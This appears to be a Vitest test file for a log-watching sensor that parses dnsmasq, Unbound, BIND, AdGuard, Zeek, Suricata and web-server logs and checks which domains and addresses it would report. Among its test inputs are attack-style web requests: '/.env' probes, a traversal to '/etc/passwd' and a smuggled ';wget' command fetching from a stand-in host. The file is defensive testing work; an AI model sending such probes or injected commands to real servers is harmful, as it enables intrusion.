import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { forEachLine, wholeLength } from '../../src/sensor/line-ends.js';
import { eventsIn, wouldSend } from '../support/logs.js';
import { tempDir } from '../support/temp.js';

const TIME = Date.UTC(2026, 2, 4, 9, 15, 2);
const BLOCK = 'config bad.test is NXDOMAIN';
const TROJAN = 'A Network Trojan was detected';
const alert = (signature, rest = {}, metadata = {}) =>
  JSON.stringify({
    event_type: 'alert',
    src_ip: '10.0.0.5',
    src_port: 50000,
    dest_ip: '203.0.113.7',
    dest_port: 443,
    tls: { sni: 'www.far.test' },
    alert: { signature, category: TROJAN, metadata },
    ...rest,
  });
const ALERT = alert('ET MALWARE X');
const shown = ({ outcome, name, aliases = [], addresses = [] }) => [outcome, name, ...aliases, ...addresses].join(' ');
const lookupsIn = (lines) => eventsIn(lines).lookups.map(shown);
const reportsOf = async (lines) =>
  (await wouldSend(lines)).reports.map(({ domain, ips, confidence }) => `${domain ?? ips} ${confidence}`);

describe('lines', () => {
  test.each([
    ['CR', (text) => text.replaceAll('\n', '\r')],
    ['CRLF', (text) => text.replaceAll('\n', '\r\n')],
    ['non-breaking spaces', (text) => text.replaceAll(' ', '\u00a0')],
    ['colours', (text) => text.replaceAll('reply', '\x1b[32mreply').replaceAll('\n', '\x1b[0m\n')],
    ['UTF-16', (text) => Buffer.from(`\ufeff${text.replaceAll('\n', '\r\n')}`, 'utf16le')],
    ['no last line end', (text) => text.trim()],
  ])('a file with %s', async (_, change) => {
    const path = join(tempDir(), 'a.log');
    writeFileSync(path, change('reply paypa1.test is 203.0.113.1\nreply rnicrosoft.test is 203.0.113.2\n'));
    const { lines, reports } = await wouldSend([], { input: [path] });
    expect(lines).toEqual({ dnsmasq: 2 });
    expect(reports.map((report) => report.domain)).toEqual(['paypa1.test', 'rnicrosoft.test']);
  });

  test('mixed line ends, and a half-written line', () => {
    const bytes = Buffer.from('a\r\nb\rc\nd\rhalf');
    const lines = [];
    forEachLine(bytes.subarray(0, wholeLength(bytes)), (line) => lines.push(line));
    expect(lines).toEqual(['a', 'b', 'c', 'd']);
  });

  test('an archive that it cannot unpack is named, not read as text', async () => {
    const path = join(tempDir(), 'a.log.1.xz');
    writeFileSync(path, Buffer.from('fd377a585a00000a0a', 'hex'));
    const said = [];
    expect((await wouldSend([], { input: [path], say: (message) => said.push(message) })).lines).toEqual({});
    expect(said.join()).toContain('xz archive');
  });
});

describe('carriers', () => {
  const program = (line) => (line === BLOCK ? 'dnsmasq' : 'other');
  const CARRIERS = [
    (line) => `<30>1 2026-03-04T10:15:02+01:00 198.51.100.9 ${program(line)} 812 - [meta id="a\\"]"] ${line}`,
    (line) => `<30>1 2026-03-04T09:15:02Z gw ${program(line)} 812 - - ${line}`,
    (line) => `dns-1  | 2026-03-04T09:15:02.000000000Z ${line}`,
    (line) => `2026-03-04T10:15:02.000+01:00 stderr F ${line}`,
    (line) => JSON.stringify({ log: `${line}\n`, stream: 'stdout', time: '2026-03-04T09:15:02Z' }),
    (line) => JSON.stringify({ MESSAGE: line, __REALTIME_TIMESTAMP: `${TIME}000` }),
    (line) => JSON.stringify({ MESSAGE: [...Buffer.from(line)], __REALTIME_TIMESTAMP: `${TIME}000` }),
  ];
  test.each(CARRIERS.map((carry) => [carry('...'), carry]))('%s gives its line and its time', (_, carry) => {
    const visit = '203.0.113.8 - - [04/Mar/2026:09:15:02 +0000] "GET /.env HTTP/1.1" 404 5';
    const { lookups, findings } = eventsIn([BLOCK, ALERT, visit].map(carry));
    expect(lookups).toMatchObject([{ outcome: 'blocked', name: 'bad.test', time: TIME }]);
    expect(findings).toMatchObject([
      { host: 'www.far.test', time: TIME },
      { addresses: ['203.0.113.8'], time: TIME },
    ]);
  });

  test.each([
    ['Wed Mar  4 09:15:02 2020 daemon.info dnsmasq[1]: ', new Date(2020, 2, 4, 9, 15, 2).getTime()],
    ['Wed 2026-03-04 09:15:02 UTC gw dnsmasq[1]: ', TIME],
    ['2026-03-04T11:15:02,5+02 gw dnsmasq[1]: ', TIME + 500],
    [`${TIME / 1000}.000001 gw dnsmasq[1]: `, TIME],
    ['2026-03-04 09:15:02.000 ', new Date(2026, 2, 4, 9, 15, 2).getTime()],
    ['Mar  4 09:15:02: ', new Date(2026, 2, 4, 9, 15, 2).getTime()],
    ['Okt 04 09:15:02 gw dnsmasq[1]: ', Date.UTC(2026, 10)],
  ])('the time in %j', (prefix, time) => {
    expect(eventsIn([prefix + BLOCK], Date.UTC(2026, 10)).lookups).toMatchObject([{ time }]);
  });
});

describe('resolvers', () => {
  test("dnsmasq: an answer that ends with its CNAME doesn't take the next lookup's address", () => {
    const asks = ['query[HTTPS] bad.test from fe80::1', 'query[A] shop.example from fe80::2'];
    const replies = ['reply bad.test is <CNAME>', 'reply shop.example is 203.0.113.1'];
    const apart = ['resolved shop.example 203.0.113.1'];
    expect(lookupsIn([...asks, ...replies])).toEqual(apart);
    expect(lookupsIn(replies.map((line, serial) => `${serial} fe80::1/53 ${line}`))).toEqual(apart);
    expect(lookupsIn([asks[1], replies[1], asks[0], ...replies])).toEqual([
      ...apart,
      'resolved bad.test shop.example 203.0.113.1',
    ]);
  });

  test('dnsmasq: firewall sets, notes after an answer, and upstream blocks', () => {
    expect(
      lookupsIn([
        'reply bad.test is <CNAME>',
        'nftset add 4 inet fw set 203.0.113.1 cdn.example',
        'reply cdn.example is 203.0.113.1 (DNSSEC signed)',
        'blocked upstream with EDE15 bad.test is 0.0.0.0',
      ]),
    ).toEqual(['resolved bad.test cdn.example 203.0.113.1', 'blocked bad.test']);
  });

  test("Unbound and BIND: a block's NOERROR, or an empty one, is no live name", () => {
    const bind = (name, message) => `client @0x1 fe80::1%2#5 (${name}): view guest wifi: ${message}`;
    expect(
      lookupsIn([
        '[1:0] info: ad.test. always_null fe80::1@5 ad.test. A IN',
        '[1:0] info: fe80::1 ad.test. A IN NOERROR 0.000000 1 43',
        '[1:0] info: fe80::1%2 ok.test. A IN NOERROR 0.000000 1 43',
        bind('ad.test', 'rpz QNAME Local-Data rewrite ad.test/A/IN via ad.test.z'),
        bind('ad.test', 'response: ad.test IN A NOERROR 1 0 1 +E(0)'),
        bind('empty.test', 'response: empty.test IN A NOERROR 0 1 1 +E(0)'),
        'client 10.0.0.5#5: rpz QNAME NXDOMAIN rewrite old.test via old.test.z',
      ]),
    ).toEqual(['blocked ad.test ad.test', 'resolved ok.test', 'blocked ad.test ad.test', 'blocked old.test old.test']);
  });

  test.each([
    [{ Rules: [{ Text: '||bad.test^$important' }] }, ['bad.test']],
    [{ Rules: [{ Text: '0.0.0.0 Bad.test # see notes.example' }] }, ['bad.test']],
    [{ Rules: [{ Text: '*$denyallow=spared.example' }] }, []],
    [{ Rule: '||bad.test^' }, ['bad.test']],
  ])('AdGuard Home: the name in %j', (result, aliases) => {
    const line = JSON.stringify({ T: '', QH: 'cloak.example', Result: { Reason: 3, ...result } });
    expect(eventsIn([line]).lookups).toMatchObject([{ aliases }]);
  });

  test("Zeek: another log's rows and a dangling CNAME are no failed lookups", () => {
    const row = (proto, id, answers) =>
      `1 C 10.0.0.5 5 10.0.0.1 53 ${proto} ${id} - a.test 1 IN 1 A 3 NXDOMAIN F F T T 0 ${answers}`.replaceAll(
        ' ',
        '\t',
      );
    expect(lookupsIn([row('1', 'GET', '-'), row('udp', 7, 'gone.test'), row('udp', 7, '-')])).toEqual([
      'missing a.test',
    ]);
  });

  test('Suricata: the client is the end that is not port 53, in every version', () => {
    const ends = { src_ip: '10.0.0.5', src_port: 5000, dest_ip: '10.0.0.1', dest_port: 53 };
    const back = { src_ip: '10.0.0.1', src_port: 53, dest_ip: '10.0.0.5', dest_port: 5000 };
    const { lookups } = eventsIn(
      [
        { ...ends, dns: { type: 'response', queries: [{ rrname: 'a.test' }], rcode: 'NXDOMAIN' } },
        { ...back, dns: { type: 'answer', rrname: 'a.test', rrtype: 'A', rdata: '203.0.113.1' } },
      ].map((event) => JSON.stringify({ event_type: 'dns', ...event })),
    );
    expect(lookups).toMatchObject([{ client: '10.0.0.5' }, { client: '10.0.0.5', addresses: ['203.0.113.1'] }]);
  });
});

describe('Suricata alerts', () => {
  const INBOUND = { src_ip: '203.0.113.7', dest_ip: '10.0.0.5', proto: 'TCP' };
  test.each([
    [alert('ET MALWARE Reefworm Connectivity Check'), []],
    [alert('ET MALWARE Reefworm External IP Lookup'), []],
    [alert('LOCAL Suspicious .test dns query'), []],
    [alert('ET USER_AGENTS Reefworm'), ['www.far.test 0.3']],
    [alert('ET MALWARE Possible Reefworm Beacon'), ['www.far.test 0.3']],
    [alert('ET MALWARE Possible Reefworm Beacon', {}, { confidence: ['High'] }), ['www.far.test 0.8']],
    [alert('ET MALWARE Possible Reefworm Domain (far .test in TLS SNI)'), ['www.far.test 0.8']],
    [alert('ET MALWARE Reefworm Exfiltration', { dest_port: 587 }), ['www.far.test 0.3']],
    [alert('ET MALWARE X', { tls: undefined, quic: { sni: 'quic.test' } }), ['quic.test 0.8']],
    [alert('ET MALWARE X', { ...INBOUND, flow: { pkts_toclient: 0 } }), ['203.0.113.7 0.5']],
  ])('%s', async (line, expected) => {
    expect(await reportsOf([line])).toEqual(expected);
  });
});

describe('web logs', () => {
  const visit = (request, { start = '203.0.113.7', status = 200, referrer = '-', agent = 'Mozilla' } = {}) =>
    `${start} - - [04/Mar/2026:09:15:02 +0000] "${request} HTTP/1.1" ${status} 5 "${referrer}" "${agent}"`;
  const linked = (request, rest) => visit(request, { referrer: 'https://friend.example/', ...rest });
  const thrice = (line) => [line, line, line];

  test.each([
    ['an address as the Host', [visit('GET /.env', { start: '198.51.100.1 203.0.113.7' })], []],
    ['a proxy and its client', [visit('GET /.env', { start: '10.0.0.2 203.0.113.7' })], ['203.0.113.7 0.5']],
    ['a forged list of clients', [visit('GET /.env', { start: '198.51.100.1, 203.0.113.7' })], []],
    ['an IPv6 client', [visit('GET /.env', { start: 'own.example:443 2001:db8::7' })], ['2001:db8::7 0.5']],
    ['a URL beside a traversal', [visit('GET /?f=../../etc/passwd&to=https://own.example/')], ['203.0.113.7 0.8']],
    [
      'a URL before a command',
      [visit('GET /?to=https://own.example/&a=;wget%20http://dl.test/a')],
      ['203.0.113.7 0.8', 'dl.test 0.3'],
    ],
    ['a reader whose styles come from a CDN', ['/a', '/b', '/c'].map((path) => linked(`GET ${path}`)), []],
    ['a page that polls an API', thrice(linked('GET /api/news')), []],
    ['a form', thrice(linked('POST /send')), []],
    ['a reload', thrice(linked('GET /', { status: 304 })), []],
    ['a colleague', thrice(linked('GET /', { start: '10.0.0.5' })), []],
  ])('%s', async (_, lines, expected) => {
    expect(await reportsOf(lines)).toEqual(expected);
  });

  test.each([
    '203.0.113.7 - - [2026-03-04T10:15:02+01:00] "GET /.env HTTP/2.0" 404 5 "-" "x"',
    '[04/Mar/2026:09:15:02 +0000] - 404 404 - GET https own.example "/.env" [Client 203.0.113.7] [Length 5] [Gzip -] [Sent-to 10.0.0.2] "x" "-"',
    '[04/Mar/2026:09:15:02 +0000] 404 - GET http own.example "/.env" [Client 203.0.113.7] [Length 5] [Gzip -] "x" "-"',
    '{"time_local":"04/Mar/2026:09:15:02 +0000","remote_addr":"203.0.113.7","request":"GET /.env HTTP/1.1"}',
    '{"time_iso8601":"2026-03-04T09:15:02+00:00","remote_addr":"203.0.113.7","request_uri":"/.env"}',
  ])('the layout %s', (line) => {
    expect(eventsIn([line]).findings).toMatchObject([{ addresses: ['203.0.113.7'], time: TIME }]);
  });
});
